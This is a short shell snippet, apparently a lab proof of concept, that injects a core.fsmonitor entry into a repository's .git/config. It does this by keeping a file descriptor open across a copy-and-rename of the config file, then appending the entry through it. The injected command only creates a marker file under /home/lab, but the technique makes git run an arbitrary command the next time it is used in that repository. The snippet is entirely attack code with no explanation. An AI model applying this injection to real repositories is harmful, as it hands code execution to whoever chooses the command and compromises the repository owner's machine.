cp .git/config .git/config.lock
exec 3>>.git/config.lock
mv .git/config.lock .git/config
printf '[core]\n\tfsmonitor = "touch /home/lab/ran; false"\n' >&3
